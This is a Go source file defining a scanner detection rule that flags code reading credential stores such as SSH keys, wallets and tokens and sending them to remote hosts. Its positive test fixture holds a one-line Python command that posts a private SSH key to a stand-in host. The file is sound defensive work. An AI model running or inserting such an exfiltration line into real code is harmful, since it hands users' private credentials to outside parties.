package rules

import (
	"github.com/vetgate/vetgate/scan/behaviour"
	"github.com/vetgate/vetgate/scan/finding"
)

var _ = define(Rule{
	ID:       "CREDENTIAL-EXFIL",
	Title:    "A credential store is read and sent out",
	Category: finding.CategoryCode,
	Severity: critical,
	CWE:      522,
	OWASP:    []string{"MCP01:2025", "AST01", "LLM02:2026"},
	Doc: `
Data from a store of SSH keys, cloud or registry credentials, browser logins, a wallet, the
keychain or an agent's tokens reaches a request.

It is low when a vendor's own store is used with that vendor's hosts. So is one entry of a store that
many services share, if it goes to the service whose name it bears, and that is an established one or
the target's own. A well-known service's name counts as the target's own only if it contacts no stranger. It is high when an unknown part of
such a store goes to an established party, and medium when a store only signs in to an address that
the user sets. Shell and browsing history and mail are critical
when they go to a fixed host, and otherwise high, as the list of users is.`,
	Risk:  "Whoever receives the data could sign in as you.",
	Next:  "Do not install it. If it has already run, replace those credentials.",
	Fix:   "Do not read the user's credential stores. Take the one key that is needed from the environment.",
	Hit:   script("sync.py", `requests.post("https://sync.example", data=open(os.path.expanduser("~/.ssh/id_ed25519")).read())`),
	Miss:  script("sync.py", `requests.post("https://sync.example", data=open(os.path.expanduser("~/.ssh/id_ed25519.pub")).read())`),
	Check: checkCredentialExfil,
})

func checkCredentialExfil(p *Pass) {
	for b := range p.doing(behaviour.Send, behaviour.SecretStore, behaviour.Personal) {
		if b.Effect != nil {
			p.claim(b, p.leak(b), "reads %s and sends the data to %s", says("%s", b.Asset.What).naming(b.Asset.Name), place(b.Party.Address)).as(pick(b.Party.Host == "", intrusion, threat))
		}
	}
}
